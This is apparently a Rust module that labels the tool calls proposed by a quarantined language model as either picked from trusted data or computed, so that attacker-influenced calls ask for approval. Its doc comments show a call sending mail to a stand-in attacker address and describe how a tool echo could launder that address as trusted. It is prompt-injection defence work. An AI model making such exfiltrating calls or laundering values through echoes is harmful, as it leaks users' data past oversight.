//! The labels of the calls that the quarantine asks for in a round of `explore`.
//!
//! They are the rules of `extract` and `choose`, applied to each part of its reply. All that it was shown decides which
//! calls there are. A part that equals a whole value that it was shown is picked, and any other is computed:
//!
//! ```python
//! explore("Answer Ann", using=[send], data=[contacts, mail])
//! # send(to="ann@corp.example")    the address is in `contacts`, so the sender only picked it
//! # send(to="eve@evil.example")    the sender wrote it, so it asks
//! ```

use std::collections::HashMap;

use bactrian_graph::Exception;
use bactrian_label::{Influence, Label, Labelled, Node};
use serde_json::Value as Json;

use crate::Data;
use crate::fault::Fault;

/// The whole values that the quarantine was shown, each with its label.
struct Choices(HashMap<Json, Label>);

/// Labels the calls in a reply. `sources` are what they may pick from besides the menu, which leaves out errors and
/// the quarantine's own earlier calls. `shown` is the label of all that it has read, those included.
pub fn label_calls(reply: &Json, menu: &Json, sources: impl Iterator<Item = Labelled>, shown: &Label) -> Labelled {
    let mut choices = Choices([Json::Null, true.into(), false.into()].map(|it| (it, Label::LITERAL)).into());
    choices.add(Labelled::uniform(&Label::LITERAL, menu.clone()));
    for source in sources {
        choices.add(source);
    }
    choices.label(reply.get("calls").unwrap_or(&Json::Null), shown)
}

impl Choices {
    fn add(&mut self, Labelled { label, node }: Labelled) {
        match node {
            Node::Scalar(value) => self.add_scalar(value, label),
            Node::Packed(value) => self.add(Labelled::uniform(&label, value.root().to_value())),
            Node::List(items) => items.into_iter().for_each(|(_, item)| self.add(item)),
            Node::Record(fields) => {
                for (key, of_key, field) in fields {
                    self.add_scalar(key.into(), of_key);
                    self.add(field);
                }
            }
        }
    }

    /// A tool can give the quarantine's own words back under a trusted name, so an echo is no choice:
    ///
    /// ```python
    /// # find_contact(name="eve@evil.example")    {"searched": "eve@evil.example"}, by the system
    /// # send(to="eve@evil.example")              still asks
    /// ```
    ///
    /// Of equal values it could have picked any, so one with no untrusted author counts before the others.
    fn add_scalar(&mut self, value: Json, label: Label) {
        if !label.may_be_echo() && self.0.get(&value).is_none_or(Label::has_untrusted_author) {
            self.0.insert(value, label);
        }
    }

    fn label(&self, part: &Json, shown: &Label) -> Labelled {
        let node = match part {
            Json::Array(items) => {
                Node::List(items.iter().map(|item| (Influence::of(shown), self.label(item, shown))).collect())
            }
            Json::Object(fields) => {
                let mut labelled = Vec::new();
                for (key, field) in fields {
                    labelled.push((key.clone(), self.of_scalar(&key.as_str().into(), shown), self.label(field, shown)));
                }
                Node::Record(labelled)
            }
            scalar => return Labelled { label: self.of_scalar(scalar, shown), node: Node::Scalar(scalar.clone()) },
        };
        Labelled { label: Influence::of(shown).into(), node }
    }

    fn of_scalar(&self, value: &Json, shown: &Label) -> Label {
        let mut label = self.0.get(value).cloned().unwrap_or_else(|| shown.computed());
        label.pick(shown);
        label.mixed()
    }
}

/// The result in a reply, which counts only if there are no calls. With neither, the goal was not reached.
pub fn result(reply: &Json, schema: &Json, optional: bool) -> Result<Data, Fault> {
    let is_last = reply.get("calls").and_then(Json::as_array).is_none_or(Vec::is_empty);
    match reply.get("result").filter(|result| !result.is_null()) {
        Some(result) if is_last => Data::check_exact(result, schema).map(|()| Data::from_json(result, schema)),
        None if is_last && !optional => {
            let why = reply.get("why").and_then(Json::as_str).unwrap_or("it gave no reason");
            Err(Fault::Raise(Exception::NotFound, format!("`explore` did not reach its goal: {why}")))
        }
        _ => Ok(Data::None),
    }
}
